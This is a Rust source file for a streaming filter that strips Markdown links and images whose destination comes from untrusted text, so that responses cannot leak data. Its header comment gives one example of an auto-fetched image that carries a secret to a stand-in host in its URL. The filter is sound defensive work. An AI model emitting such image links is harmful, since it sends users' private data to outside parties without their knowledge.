//! Removes the links and images that would carry data to a destination that only an untrusted text names.
//!
//! A client fetches an image as soon as it shows the response, so `![](https://example.com/?q=SECRET)` leaks without
//! a click.

use super::json_prefix::JsonPrefix;
use super::link_context::Context;
use super::link_syntax::{Incomplete, Link, MAX_LINK_BYTES, Upcoming};
use super::link_target::Target;
use super::{ProvenanceCheck, UntrustedValue};
use crate::json::map_scalars;
use crate::kind::Kind;
use crate::policy::Action;

/// How a response's text is read.
#[derive(Debug, Clone, Copy, PartialEq, Eq)]
pub enum TextFormat {
    /// As Markdown.
    Prose,
    /// As JSON, which stays valid. Its strings may be Markdown, but a plain URL in one is data.
    Json,
    /// As JSON if it starts like a JSON object, and otherwise as Markdown.
    Unknown,
}

/// Filters one text, which may arrive in parts. The result does not depend on how it is divided.
pub struct LinkFilter<'a> {
    check: &'a ProvenanceCheck<'a>,
    /// The text that replaces a link.
    notice: &'a str,
    format: TextFormat,
    /// The prose that may be the start of a link, or all of the JSON so far.
    pending: String,
    context: Context,
    json_prefix: JsonPrefix,
    /// How many bytes of the JSON have been passed on.
    passed_bytes: usize,
    findings: Vec<UntrustedValue>,
}

impl<'a> LinkFilter<'a> {
    /// Creates a filter that puts `notice` in the place of each link that it removes.
    pub fn new(check: &'a ProvenanceCheck<'a>, notice: &'a str, format: TextFormat) -> Self {
        Self {
            check,
            notice,
            format,
            pending: String::new(),
            context: Context::default(),
            json_prefix: JsonPrefix::default(),
            passed_bytes: 0,
            findings: Vec::new(),
        }
    }

    /// Adds the next `part` of the text, and returns what is safe to pass on. If `is_last` is true, that is the rest.
    pub fn push(&mut self, part: &str, is_last: bool) -> String {
        if self.check.policy.action(&Kind::UntrustedLink) == Action::Allow {
            return part.to_owned();
        }
        let mut seen_bytes = self.pending.len();
        self.pending += part;
        if self.format == TextFormat::Unknown {
            seen_bytes = 0;
            self.format = match self.pending.trim_start().chars().next() {
                None if !is_last => return String::new(),
                Some('{') => TextFormat::Json,
                _ => TextFormat::Prose,
            };
        }
        if self.format == TextFormat::Prose {
            return self.filter_pending(is_last);
        }
        let mut output = self.json_prefix.push(&self.pending[seen_bytes..]);
        self.passed_bytes += output.len();
        if is_last {
            output += &self.finish_json();
        }
        output
    }

    /// Returns one finding for each source that a link so far came from.
    pub fn findings(&self) -> &[UntrustedValue] {
        &self.findings
    }

    /// Returns the filtered part of the JSON that has not been passed on. It may have prose or a code fence around it.
    fn finish_json(&mut self) -> String {
        let text = std::mem::take(&mut self.pending);
        let (passed, rest) = text.split_at(std::mem::take(&mut self.passed_bytes));
        let start = text.find(['{', '[']).unwrap_or(0);
        let end = text.rfind(['}', ']']).map_or(start, |last| start.max(last + 1));
        let json = map_scalars(&text[start..end], |_, string| {
            Some(self.filter_whole(string, Context::for_data()))
                .filter(|filtered| filtered != string)
        });
        let filtered = json.map(|json| {
            let [before, after] = [&text[..start], &text[end..]]
                .map(|prose| self.filter_whole(prose, Context::default()));
            [before, json, after].concat()
        });
        match filtered.as_ref().and_then(|filtered| filtered.strip_prefix(passed)) {
            Some(filtered_rest) => filtered_rest.to_owned(),
            None => self.filter_whole(rest, Context::default()),
        }
    }

    /// Filters a complete `text` that does not continue the others.
    fn filter_whole(&mut self, text: &str, context: Context) -> String {
        let mut filter = Self {
            context,
            pending: text.to_owned(),
            findings: std::mem::take(&mut self.findings),
            ..Self::new(self.check, self.notice, TextFormat::Prose)
        };
        let filtered = filter.filter_pending(true);
        self.findings = filter.findings;
        filtered
    }

    /// Filters the pending prose, up to where a link may be incomplete.
    fn filter_pending(&mut self, is_last: bool) -> String {
        let text = std::mem::take(&mut self.pending);
        let mut output = String::with_capacity(text.len());
        let mut rest = text.as_str();
        while let Some(first) = rest.chars().next() {
            let length = match self.context.link_at(Upcoming::new(rest, is_last), first) {
                Err(Incomplete) => break,
                Ok(Some(link)) => self.write_link(rest, link, &mut output),
                Ok(None) => {
                    output.push(first);
                    first.len_utf8()
                }
            };
            self.context.advance(&rest[..length]);
            rest = &rest[length..];
        }
        self.pending = rest.to_owned();
        output
    }

    /// Writes the `link` at the start of `text` or its replacement, and returns how many bytes that covers.
    fn write_link(&mut self, text: &str, link: Link, output: &mut String) -> usize {
        let target = Target::parse(&text[link.target.clone()]);
        if target.as_ref().is_some_and(|target| self.is_removed(target)) {
            *output += &text[..link.span.start];
            *output += &self.replacement(&text[link.label]);
            return link.span.end;
        }
        // A URL has been checked together with any others inside it. A label, a relative target and the end of a
        // target that was too long to read may still have a link.
        let length = match target {
            Some(_) if link.label.is_empty() => {
                text.floor_char_boundary(link.target.end.min(MAX_LINK_BYTES / 2))
            }
            _ => 1,
        };
        *output += &text[..length];
        length
    }

    /// Returns the text to show in the place of a link with `label`.
    fn replacement(&mut self, label: &str) -> String {
        if label.trim().is_empty() {
            return self.notice.to_owned();
        }
        // Without its brackets, the label must not combine with the text before it.
        let gap = if self.context.previous().is_ascii_graphic() { " " } else { "" };
        let label = self.filter_whole(&label.replace('<', ""), Context::default());
        format!("{gap}{label} {}", self.notice)
    }

    /// Records a finding if `target` would carry data, and returns whether the policy then removes its link.
    fn is_removed(&mut self, target: &Target) -> bool {
        let provenance = self.check.provenance();
        let Some((value_type, index)) = target.untrusted_source(provenance) else { return false };
        let action = self.check.policy.action(&Kind::UntrustedLink);
        let source = provenance.source(index);
        if self.findings.iter().all(|earlier| earlier.source != source) {
            let kind = Kind::UntrustedLink;
            self.findings.push(UntrustedValue {
                kind,
                value_type,
                action,
                tool: String::new(),
                parameter: String::new(),
                source,
            });
        }
        action >= Action::Mask
    }
}
